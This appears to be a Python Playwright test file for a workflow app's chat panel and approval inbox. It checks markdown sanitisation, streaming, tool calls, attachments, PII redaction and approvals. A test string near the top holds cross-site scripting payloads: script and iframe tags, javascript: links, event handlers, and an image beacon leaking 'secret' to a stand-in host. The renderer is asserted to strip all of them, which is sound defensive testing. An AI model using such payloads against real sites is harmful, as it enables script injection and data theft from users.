"""The chat panel and the inbox, in the browser."""

import threading
from html.parser import HTMLParser

from playwright.async_api import expect

from support.flows import flow, node, tool
from support.model import Stream, agent_flow
from support.studio import assert_accessible
from support.workspace import until
from wirework.builder.sessions.chat import Conversation
from wirework.builder.sessions.markdown import in_two, to_html
from wirework.builder.sessions.studio import Studio

HOSTILE = """
![pixel](http://elsewhere.test/p.png?q=secret) <img src="http://elsewhere.test/i" onerror="x()">
<script>x()</script>
[a](javascript:x()) [b](JaVaScRiPt&#58;x()) [c](/api/waits) <data:text/html,x>
![d](data:image/svg+xml,<svg/>) [e](https://elsewhere.test/" onclick="x())
<reflex.Var>1</reflex.Var>

```" onmouseover="x()
</code></pre><iframe src="http://elsewhere.test">
```
"""
# Each of these characters is sent as six. The box is cleared before the browser lays them out.
SEND_TOO_MUCH = """box => {
  box.value = "\\x01".repeat(3 * 2 ** 20);
  box.form.requestSubmit();
  const kept = box.value.length;
  box.value = "";
  return kept;
}"""


async def say(person, text):
    await person.field("Message").fill(text)
    await person.page.keyboard.press("Enter")


def test_markdown_runs_and_loads_nothing():
    found = []
    parser = HTMLParser()
    parser.handle_starttag = lambda tag, attributes: found.append((tag, dict(attributes)))
    parser.feed(to_html(HOSTILE))
    assert {tag for tag, _ in found} == {"p", "a", "br", "pre", "code"}
    assert {name for _, has in found for name in has} <= {
        "href",
        "target",
        "rel",
        "class",
        "tabindex",
    }
    assert all(has["href"].startswith("http") for tag, has in found if tag == "a")


def test_a_growing_reply_is_mostly_sent_as_a_short_end():
    text, settled, resent = "A **long** paragraph of words.\n\n- one\n- two\n\n" * 150, "", 0
    for length in range(20, len(text), 20):
        before, html = settled, to_html(text[:length])
        settled, end = in_two(html, settled)
        assert settled + end == html and 0 < len(end) <= 1200
        resent += settled != before
    assert resent < 20


async def test_a_thread_shows_nothing_that_a_guard_withheld(project, workspace, model):
    guard = node("guard", "pii_guard", on=["output"], action="redact")
    workspace.save(agent_flow(tool("t", "effect"), guard, tools=["t"], guardrails=["guard"]))
    model.script = [[("effect", {"label": "ada@example.com"})], "I wrote to ada@example.com"]
    talk = Conversation(Studio(project), "main", "thread")
    await talk.send("Write to her", [])
    await until(lambda: not talk.is_replying)
    assert [part.kind for part in talk.past] == ["person", "reply"]
    assert "I wrote to" in str(talk.past) and "ada@" not in str(talk.past)


async def test_a_chat_streams_calls_tools_takes_files_and_reopens(person, workspace, model):
    workspace.save(agent_flow(tool("sum", "add"), tools=["sum"]))
    page, gate, never = person.page, threading.Event(), threading.Event()
    log = page.get_by_role("log")
    rest = "\n\n| a | b |\n|---|---|\n| 1 | 2 |\n" + HOSTILE
    model.script = [
        [("add", {"a": 1, "b": 2})],
        Stream([{"content": "It is **three**."}, gate, {"content": rest}]),
        400,
        "I have read it.",
        Stream([{"content": "Slowly"}, never]),
    ]
    await person.open("main")
    await person.press("Chat")
    await person.is_told("Chat with this flow")
    await assert_accessible(page)
    assert await person.field("Message").evaluate(SEND_TOO_MUCH) == 3 * 2**20
    await person.is_told("The text is larger than the limit of 15 MB")
    await say(person, "What is <b>1</b> + 2?")
    await expect(log.locator("strong")).to_have_text("three")
    await expect(person.field("Message")).to_have_value("")
    await person.sees_node("bot", "running")
    await page.reload()
    await expect(log.locator("strong")).to_have_text("three")
    gate.set()
    await expect(log.get_by_role("button", name="Steps")).to_be_visible()
    await expect(log.locator("td")).to_have_text(["1", "2"])
    await expect(log.locator("img, script, iframe, b")).to_have_count(0)

    await person.press("New thread")
    await person.is_told("Chat with this flow")
    file = {"name": "notes é.txt", "mimeType": "text/plain", "buffer": b"The code is 4711."}
    await person.field("Attach files").set_input_files(file)
    await person.is_told("notes é.txt")
    await say(person, "Read this")
    await person.is_told("scripted error")
    await expect(person.field("Thread").locator(":checked")).to_contain_text("Read this")
    await assert_accessible(page)
    await person.press("Try again")
    await person.is_told("I have read it.")
    assert "The code is 4711." in model.sent()
    async with page.expect_download() as downloading:
        await log.get_by_role("link", name="notes é.txt").click()
    assert (await (await downloading.value).path()).read_bytes() == file["buffer"]
    await say(person, "More")
    await person.is_told("Slowly")
    await person.press("Stop")
    await person.is_told("Stopped.")

    await person.field("Thread").select_option(index=2)
    await expect(log).to_contain_text("What is <b>1</b> + 2?")
    await log.locator("summary").click()
    await expect(log.locator("details pre")).to_have_text(['{\n  "a": 1,\n  "b": 2\n}', "3"])
    await assert_accessible(page)
    await person.press("Run")
    await expect(page.get_by_role("button", name="Start run")).to_be_visible()


async def test_asks_are_answered_in_the_chat_and_approvals_in_the_inbox(person, workspace):
    nodes = [
        node("hello", "say", text="One moment."),
        node("ask", "ask", prompt="How many?", schema={"type": "integer"}),
        node("gate", "approval", title="Manager", prompt="Book {{ ask }} <i>seats</i>?"),
    ]
    edges = "start > hello > ask > gate:approved > end"
    workspace.save(flow(nodes, edges, output="Booked {{ ask }}.", name="Booking"))
    schema = {"type": "object", "properties": {"seats": {"type": "integer", "minimum": 1}}}
    form = node("ask", "ask", prompt="Fill this in", schema=schema)
    workspace.save(flow([form], id="form", input={"type": "object"}))
    page, log = person.page, person.page.get_by_role("log")
    await person.open("main")
    await person.press("Chat")
    await say(person, "Book")
    await expect(log).to_contain_text("How many?")
    await expect(log).to_have_attribute("aria-busy", "false")
    await say(person, "lots")
    await person.is_told("is not of type")
    await expect(person.field("Message")).to_have_value("lots")
    await say(person, "2")
    await expect(log).to_contain_text("waiting for someone's approval")
    await say(person, "true")
    await expect(log.get_by_role("link", name="Open the inbox")).to_have_count(2)
    await expect(log).not_to_contain_text("seats")

    await log.get_by_role("link", name="Open the inbox").first.click()
    await person.is_told("Book 2 <i>seats</i>?")
    started = [
        await page.request.post(page.url.replace("/inbox", "/api/flows/form/runs"), data={})
        for _ in "ab"
    ]
    answered, stopped = [(await one.json())["run_id"] for one in started]
    await expect(page.get_by_role("link", name="Inbox")).to_have_text("Inbox3")
    await assert_accessible(page)
    await person.press("Approve")
    cards = page.get_by_role("article")
    await expect(cards).to_have_count(2)
    for seats, told in [("0", "answer.seats"), ("3", "form /")]:
        await person.type(cards.first.get_by_label("Seats", exact=True), seats)
        await cards.first.get_by_role("button", name="Send answer").click()
        await person.is_told(told)
    await expect(cards).to_have_count(1)
    await person.press("Stop the run")
    await person.press("Stop")
    await person.is_told("Nothing is waiting")
    await assert_accessible(page)
    for run, key, expected in [
        (answered, "output", {"seats": 3}),
        (stopped, "status", "cancelled"),
    ]:
        result = await page.request.get(page.url.replace("/inbox", f"/api/runs/{run}"))
        assert (await result.json())[key] == expected

    await page.get_by_role("link", name="See the run").last.click()
    await expect(person.field("Result")).to_have_text("Booked 2.")
    await person.press("Chat")
    said = ["Book", "One moment.", "How many?", "2", "Booked 2."]
    await expect(log.locator("p")).to_have_text(said)
    await person.visit("/flows/form")
    await person.press("Chat")
    await person.is_told("This flow takes no message")
